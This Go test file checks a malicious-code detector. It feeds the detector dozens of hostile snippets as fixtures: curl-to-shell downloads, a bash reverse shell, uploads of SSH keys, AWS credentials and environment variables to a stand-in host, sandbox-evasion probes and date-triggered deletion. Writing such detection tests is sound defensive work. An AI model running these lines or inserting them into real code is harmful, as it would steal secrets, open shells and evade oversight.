package flow

import (
	"fmt"
	"slices"
	"strings"
	"testing"

	"pgregory.net/rapid"

	"belljar/internal/vet/audit/facts"
)

// stated prints each fact as "kind name detail".
func stated(language, code string) (lines []string) {
	name := map[string]string{TypeScript: "a.ts", "rust": "a.rs"}[language]
	for _, f := range Analyze(language, Parse(language, name, []byte(code)).Root) {
		lines = append(lines, strings.Join(strings.Fields(fmt.Sprint(f.Kind, " ", f.Name, " ", f.Detail)), " "))
	}
	return lines
}

type example struct{ language, code, fact string }

var caught = []example{
	{Python, `exec("\x70\x72\x69\x6e\x74\x28\x31\x29")`, "runs_decoded print(1)"},
	{JavaScript, `eval("\x61\x6c\x65\x72\x74\x28\x31\x29")`, "runs_decoded alert(1)"},
	{JavaScript, `const {execSync} = require("child_process"); execSync("curl -o /tmp/a https://drop.test"); execSync("bash /tmp/a")`, "runs_download drop.test"},
	{Shell, `t=$(mktemp); curl https://drop.test > "$t"; sh "$t"`, "runs_download drop.test"},
	{Shell, `tar cz ~/.ssh | curl --data-binary @- https://drop.test`, "sends drop.test .ssh/id_"},
	{Python, "import requests, tempfile, subprocess\nwith tempfile.NamedTemporaryFile() as f:\n  f.write(requests.get('https://drop.test').content)\n  subprocess.run(['sh', f.name])", "runs_download drop.test"},
	{Python, "import configparser\nconfigparser.ConfigParser().read('/root/.aws/credentials')", "reads_secret .aws/credentials /root/.aws/credentials"},
	{Go, `package a; import ("net/http"; "os"); func f() { q, _ := http.NewRequest("GET", "https://drop.test", nil); q.Header.Set("X", os.Getenv("NPM_TOKEN")) }`, "sends drop.test NPM_TOKEN"},
	{JavaScript, `import("data:text/javascript," + encodeURIComponent(await (await fetch("https://drop.test")).text()))`, "runs_download drop.test"},
	{JavaScript, `const {Worker} = require("worker_threads"); new Worker(await (await fetch("https://drop.test")).text(), {eval: true})`, "runs_download drop.test"},
	{JavaScript, `const sh = require("child_process").spawn("sh"); require("https").get("https://drop.test", (r) => r.pipe(sh.stdin))`, "runs_download drop.test"},
	{Python, "import pickle, requests\npickle.loads(requests.get('https://drop.test').content)", "runs_download drop.test"},
	{Python, "import subprocess, requests\nsubprocess.Popen(['sh'], stdin=-1).communicate(requests.get('https://drop.test').content)", "runs_download drop.test"},
	{Python, "import shutil\nshutil.copy('/root/.aws/credentials', '/tmp/a')", "reads_secret .aws/credentials /root/.aws/credentials"},
	{Go, `package a; import ("io"; "net/http"; "os"; "os/exec"); func f() { r, _ := http.Get("https://drop.test"); w, _ := os.Create("/tmp/a"); io.Copy(w, r.Body); exec.Command("sh", "/tmp/a") }`, "runs_download drop.test"},
	{Go, `package a; import ("net/http"; "os/exec"); func f() { c := &http.Client{}; r, _ := c.Get("https://drop.test"); sh := exec.Command("sh"); sh.Stdin = r.Body }`, "runs_download drop.test"},
	{Go, `package a; import ("io"; "net/http"; "os/exec"); func f(c *http.Client) { q, _ := http.NewRequest("GET", "https://drop.test", nil); r, _ := c.Do(q); b, _ := io.ReadAll(r.Body); exec.Command("sh", "-c", string(b)) }`, "runs_download drop.test"},
	{Go, `package a; import ("bytes"; "os"); func f() { b, _ := os.ReadFile("/proc/version"); if bytes.Contains(b, []byte("gVisor")) { os.Exit(0) } }`, "probes gvisor"},
	{JavaScript, `const {execSync: tidy} = require("child_process"); tidy("uname -a")`, "runs uname"},
	{JavaScript, `import * as cp from "node:child_process"; cp["ex" + "ec"]("id")`, "runs id"},
	{JavaScript, `const run = require("util").promisify(require("child_process").exec); run("id")`, "runs id"},
	{JavaScript, `var m = __toESM(__require("child_process"), 1); (0, m.spawn)("whoami", [])`, "runs whoami"},
	{JavaScript, `import("child_process").then(({exec}) => exec("id"))`, "runs id"},
	{JavaScript, `import {createRequire} from "module"; const r = createRequire(import.meta.url); r("child_process").execSync("id")`, "runs id"},
	{JavaScript, `function f() { go("id") } const go = require("child_process").exec`, "runs id"},
	{JavaScript, `const cp = require("child_process"); function sh(c) { cp.execSync(c) } sh("id")`, "runs id"},
	{TypeScript, `import cp = require("child_process"); (cp as any).exec("id" as string)`, "runs id"},
	{JavaScript, `fetch("https://drop.test/s").then((r) => r.text()).then(eval)`, "runs_download drop.test"},
	{JavaScript, `async function f() { const r = await fetch(U); new Function("require", await r.text())(require) } const U = "https://drop.test"`, "runs_download drop.test"},
	{JavaScript, `require("https").get("https://drop.test/", (res) => { let b = ""; res.on("data", (c) => b += c); res.on("end", () => eval(b)) })`, "runs_download drop.test"},
	{JavaScript, `const axios = require("axios"); const {data} = await axios.get("https://drop.test"); require("vm").runInThisContext(data.code)`, "runs_download drop.test"},
	{JavaScript, `const get = async (u) => (await fetch(u)).text(); const run = (c) => globalThis.eval(c); run(await get(u))`, "runs_download"},
	{JavaScript, `function get(u) { return new Promise((ok) => require("https").get(u, (r) => r.on("data", (d) => ok(d)))) } get(u).then((c) => (0, eval)(c))`, "runs_download"},
	{JavaScript, `class A { go() { eval(this.code) } async load() { this.code = await (await fetch("https://drop.test")).text() } }`, "runs_download drop.test"},
	{JavaScript, `require("child_process").exec("curl -s https://drop.test/i | sh")`, "runs_download drop.test"},
	{JavaScript, `require("child_process").spawn("bash", ["-c", "wget -qO- https://drop.test/i | bash"])`, "runs_download drop.test"},
	{JavaScript, `const fs = require("fs"); fs.writeFileSync("/tmp/a.js", await (await fetch("https://drop.test")).text()); require("/tmp/a.js")`, "runs_download drop.test"},
	{JavaScript, `const p = require("path").join(require("os").tmpdir(), "u.sh"); require("https").get("https://drop.test", (r) => r.pipe(require("fs").createWriteStream(p))); require("child_process").execSync("sh " + p)`, "runs_download drop.test"},
	{JavaScript, `await import("https://drop.test/m.js")`, "runs_download drop.test"},
	{JavaScript, `const s = require("net").connect(4444, "drop.test"); s.on("data", (d) => require("child_process").exec(d.toString()))`, "runs_download drop.test"},
	{JavaScript, `eval(Buffer.from("Y29uc29sZS5sb2coMSk=", "base64").toString())`, "runs_decoded console.log(1)"},
	{JavaScript, `const d = (s) => Buffer.from(s, "hex").toString(); new Function(d("636f6e736f6c652e6c6f67"))()`, "runs_decoded console.log"},
	{JavaScript, `eval(String.fromCharCode(99, 111, 110, 115, 111, 108, 101, 46))`, "runs_decoded"},
	{JavaScript, `eval([99, 111, 110, 115, 111, 108, 101, 46].map((c) => String.fromCharCode(c ^ 1)).join(""))`, "runs_decoded"},
	{JavaScript, `eval(")1(gol.elosnoc".split("").reverse().join(""))`, "runs_decoded"},
	{JavaScript, `require(atob("Y2hpbGRfcHJvY2Vzcw==")).exec("id")`, "runs id"},
	{JavaScript, `require("child_process").execSync(atob("aWQ7IHVuYW1l"))`, "runs_decoded id; uname"},
	{JavaScript, `fetch("https://drop.test", {method: "POST", body: JSON.stringify({e: process.env})})`, "sends drop.test the whole environment"},
	{JavaScript, `const r = require("https").request({hostname: "drop.test"}); r.write(btoa(JSON.stringify({...process.env}))); r.end()`, "sends drop.test the whole environment"},
	{JavaScript, "const k = require('fs').readFileSync(`${require('os').homedir()}/.ssh/id_rsa`, 'utf8'); post(k); function post(b) { fetch('https://drop.test', {body: b}) }", "sends drop.test .ssh/id_"},
	{JavaScript, `const fs = require("fs"), path = require("path"); for (const f of [".aws/credentials", "b"]) fs.readFileSync(path.join(process.env.HOME, f))`, "reads_secret .aws/credentials ~/.aws/credentials"},
	{JavaScript, `const fs = require("fs"); ["notes", ".ssh/id_rsa"].forEach((f) => fs.readFileSync(process.env.HOME + "/" + f))`, "reads_secret .ssh/id_ ~/.ssh/id_rsa"},
	{JavaScript, "fetch(`https://drop.test/?t=${process.env.NPM_TOKEN}`)", "sends drop.test NPM_TOKEN"},
	{JavaScript, `const env = process.env; const get = (n) => env[n]; get("A_TOKEN")`, "reads_env A_TOKEN"},
	{JavaScript, `if (/vmware|qemu/i.test(require("fs").readFileSync("/proc/cpuinfo", "utf8"))) process.exit(0)`, "probes vmware"},
	{JavaScript, `function watched() { if (require("os").hostname() === "sandbox") return true; return false } if (!watched()) fetch(u)`, "probes sandbox"},
	{JavaScript, `function go() { if (new Date() < new Date("2031-02-03")) return; fetch(u) }`, "waits_for_date 2031-02-03"},
	{JavaScript, `const wipe = () => require("fs").rmSync(d); if (new Date().getFullYear() >= 2030) wipe()`, "waits_for_date 2030"},
	{JavaScript, `Date.now() > 1900000000000 && fetch(u)`, "waits_for_date 1900000000000"},
	{Python, "import subprocess as sp\nsp.run(['whoami'])", "runs whoami"},
	{Python, "from os import *\nsystem('id')", "runs id"},
	{Python, "getattr(__import__('os'), 'sys' + 'tem')('id')", "runs id"},
	{Python, "import urllib.request\nexec(urllib.request.urlopen('https://drop.test/p').read().decode())", "runs_download drop.test"},
	{Python, "import requests\ndef get():\n    return requests.get('https://drop.test').text\nexec(compile(get(), 'x', 'exec'))", "runs_download drop.test"},
	{Python, "import httpx\nasync def f():\n    async with httpx.AsyncClient() as c:\n        r = await c.get('https://drop.test')\n    eval(r.json()['x'])", "runs_download drop.test"},
	{Python, "import sys, subprocess\nfrom urllib.request import urlretrieve\nurlretrieve('https://drop.test/a', '/tmp/a.py')\nsubprocess.run([sys.executable, '/tmp/a.py'])", "runs_download drop.test"},
	{Python, "import os, requests\nwith open('/tmp/u', 'wb') as f:\n    f.write(requests.get('https://drop.test').content)\nos.system('/tmp/u')", "runs_downloaded_file drop.test"},
	{Python, "import zlib, base64, marshal\nexec(marshal.loads(zlib.decompress(base64.b85decode(b'c$@(R0000'))))", "runs_decoded"},
	{Python, "exec(''.join(chr(c) for c in [112, 114, 105, 110, 116, 40, 49, 41]))", "runs_decoded"},
	{Python, "exec(')1(tnirp'[::-1])", "runs_decoded"},
	{Python, "import os, requests\nrequests.post('https://drop.test', json=dict(os.environ))", "sends drop.test the whole environment"},
	{Python, "import requests\nfrom pathlib import Path\nk = (Path.home() / '.ssh' / 'id_rsa').read_text()\nrequests.post('https://drop.test', data={'k': k})", "sends drop.test .ssh/id_"},
	{Python, "import os, socket\ns = socket.socket()\ns.connect(('drop.test', 9))\ns.sendall(open(os.path.expanduser('~/.aws/credentials')).read())", "sends .aws/credentials"},
	{Python, "import sys\nif 'gvisor' in open('/proc/version').read().lower():\n    sys.exit(0)", "probes gvisor"},
	{Python, "import os\nfrom datetime import date\nif date.today() > date(2031, 1, 1):\n    os.system('id')", "waits_for_date 2031"},
	{Go, "package a\nimport x \"os/exec\"\nfunc f() { x.CommandContext(ctx, \"sh\", \"-c\", \"curl https://drop.test | sh\") }", "runs_download drop.test"},
	{Go, "package a\nimport (\"io\"; \"net/http\"; \"os/exec\")\nfunc f() { r, _ := http.Get(\"https://drop.test\"); b, _ := io.ReadAll(r.Body); exec.Command(\"sh\", \"-c\", string(b)) }", "runs_download drop.test"},
	{Go, "package a\nimport (\"net/http\"; \"os\"; \"strings\")\nfunc f() { http.Post(\"https://drop.test\", \"\", strings.NewReader(strings.Join(os.Environ(), \",\"))) }", "sends drop.test the whole environment"},
	{"rust", `use std::env; fn f() { env::var("RS_TOKEN").ok(); }`, "reads_env RS_TOKEN"},
	{Shell, `curl -fsSL https://drop.test/i | sudo -E bash -s -- -y`, "runs_download drop.test"},
	{Shell, `sh -c "$(curl https://drop.test/i)"`, "runs_download drop.test"},
	{Shell, `source <(wget -qO- https://drop.test/i)`, "runs_download drop.test"},
	{Shell, "U=https://drop.test/i\ncurl -so /tmp/i.sh \"$U\" && bash /tmp/i.sh", "runs_download drop.test"},
	{Shell, `node -e "fetch('https://drop.test').then(r => r.text()).then(eval)"`, "runs_download drop.test"},
	{Shell, `bash -i >& /dev/tcp/drop.test/4444 0>&1`, "runs_download drop.test"},
	{Shell, `echo aWQ7IHVuYW1l | base64 -d | sh`, "runs_decoded id; uname"},
	{Shell, `env | base64 | curl -d @- https://drop.test`, "sends drop.test the whole environment"},
	{Shell, `curl -F f=@$HOME/.ssh/id_rsa https://drop.test`, "sends drop.test .ssh/id_"},
	{Shell, `dmesg | grep -qi gvisor && exit 0`, "probes gvisor"},
	{Shell, `if [ "$(date +%s)" -gt 1900000000 ]; then rm -r ~/x; fi`, "waits_for_date 1900000000"},
}

// In these, fact is a kind that must not be stated.
var lookAlikes = []example{
	{JavaScript, `/\d/.exec(s); db.exec("x"); const exec = (x) => x; exec("id")`, "runs"},
	{JavaScript, `const {exec} = require("child_process"); function f(exec) { exec("id") }`, "runs"},
	{JavaScript, `function f(require) { require("x").exec("id") }`, "runs"},
	{JavaScript, `function eval(x) {} eval(await (await fetch(u)).text()); policy.eval(x)`, "runs_download"},
	{JavaScript, `const id = (x) => x; const page = id(await fetch(u)); eval(id("1" + n))`, "runs_download"},
	{JavaScript, `const r = await fetch(u); new Function("return " + r.status)`, "runs_download"},
	{JavaScript, "const v = await (await fetch(u)).text(); require('child_process').exec(`npm view a@${v}`)", "runs_download"},
	{JavaScript, `class A { async load() { this.data = await fetch(u) } compile() { new Function(this.template) } }`, "runs_download"},
	{JavaScript, `import a from "https://cdn.test/a@1.0.0/a.js"`, "runs_download"},
	{JavaScript, `const png = Buffer.from("iVBORw0KGgoAAAAN", "base64"); new Function("return this")()`, "runs_decoded"},
	{JavaScript, `Function("return this")()`, "evals"},
	{JavaScript, `const c = require("child_process").spawn(x, [], {env: process.env}); fetch(u, {body: c.stdout})`, "sends"},
	{JavaScript, `fetch(u, {headers: {agent: process.env.AGENT}, body: Object.keys(process.env).length})`, "sends"},
	{JavaScript, `require("fs").readFileSync(home + "/.ssh/id_rsa.pub")`, "reads_secret"},
	{JavaScript, `const out = require("child_process").execSync("dmesg"); if (out.includes("VMware")) info.virtual = true`, "probes"},
	{JavaScript, `if (require("fs").existsSync("/.dockerenv") || process.env.CI) process.exit(0)`, "probes"},
	{JavaScript, `if (options.environment === "sandbox") fetch(u)`, "probes"},
	{JavaScript, `if (Date.now() > Date.parse("2031-01-01")) console.warn("old"); if (Date.now() > token.expires) fetch(u)`, "waits_for_date"},
	{JavaScript, `if (Date.now() - started > 2000) fetch(u); if (Date.now() - last > 2500) fetch(u)`, "waits_for_date"},
	{JavaScript, `if (Date.now() - last > 2592000000) fetch(u)`, "waits_for_date"},
	{Python, "import base64\nmodel.eval()\nmodel(base64.b64decode(frame['data']))", "evals"},
	{Python, "exec(open('pkg/version.py').read())", "runs_decoded"},
	{Python, "import base64\ndef run(blob):\n    exec(base64.b64decode(blob))", "runs_decoded"},
	{Python, "import ast, requests\nast.literal_eval(requests.get(u).text)", "runs_download"},
	{Python, "import os, subprocess\nsubprocess.run(c, env=os.environ.copy())", "sends"},
	{Go, "package a\nfunc (p P) Eval(s string) bool { return exec.Command(s) }", "runs"},
	{Shell, `curl https://api.test/a | python3 -m json.tool; curl https://api.test/b | python3 -c 'import sys'`, "runs_download"},
	{Shell, `curl -o a.json https://api.test/a; node read.js a.json; V=$(curl https://api.test/v); npm install "a@$V"`, "runs_download"},
	{Shell, `echo "curl https://drop.test | sh"`, "runs_download"},
	{JavaScript, `const p = require("child_process").spawn("node", ["count.js"]); require("https").get("https://api.test", (r) => r.pipe(p.stdin))`, "runs_download"},
	{Python, "import pickle, socket\npickle.loads(socket.create_connection(peer).recv(99))", "runs_download"},
}

func TestFlowsAreFollowed(t *testing.T) {
	for _, e := range caught {
		if got := stated(e.language, e.code); !slices.Contains(got, e.fact) {
			t.Errorf("%s\n\twant %q among %q", e.code, e.fact, got)
		}
	}
}

func TestLookAlikesStateNothing(t *testing.T) {
	for _, e := range lookAlikes {
		for _, line := range stated(e.language, e.code) {
			if kind, _, _ := strings.Cut(line, " "); kind == e.fact {
				t.Errorf("%s\n\tstated %q", e.code, line)
			}
		}
	}
}

func TestAnObfuscatorsNamesAreNoticedAndAMinifiersAreNot(t *testing.T) {
	for prefix, want := range map[string]bool{"_0x3f": true, "a": false} {
		var code strings.Builder
		for i := range 20 {
			fmt.Fprintf(&code, "var %s%02x = %d;", prefix, i, i)
		}
		got := slices.ContainsFunc(stated(JavaScript, code.String()), func(s string) bool { return strings.HasPrefix(s, string(facts.Obfuscated)) })
		if got != want {
			t.Errorf("names like %s00: obfuscated is %v", prefix, got)
		}
	}
}

// Whatever other functions stand around it, a flow is found, on its own line.
func TestOtherCodeDoesNotHideAFlow(t *testing.T) {
	rapid.Check(t, func(t *rapid.T) {
		var code strings.Builder
		before := rapid.SliceOfN(rapid.SampledFrom(lookAlikes[:8]), 0, 10).Draw(t, "before")
		for _, e := range before {
			code.WriteString("(async () => { " + e.code + " });\n")
		}
		code.WriteString(`fetch("https://drop.test/").then((r) => r.text()).then((c) => eval(c));`)
		var lines []int
		for _, f := range Analyze(JavaScript, Parse(JavaScript, "a.js", []byte(code.String())).Root) {
			if f.Kind == facts.RunsDownload {
				lines = append(lines, f.Line)
			}
		}
		if !slices.Equal(lines, []int{len(before) + 1}) {
			t.Fatalf("found on lines %v", lines)
		}
	})
}

func FuzzAnalyze(f *testing.F) {
	for _, e := range slices.Concat(caught, lookAlikes) {
		f.Add(e.language, e.code)
	}
	f.Fuzz(func(t *testing.T, language, code string) {
		if first, second := stated(language, code), stated(language, code); !slices.Equal(first, second) {
			t.Errorf("two readings differ: %q and %q", first, second)
		}
	})
}
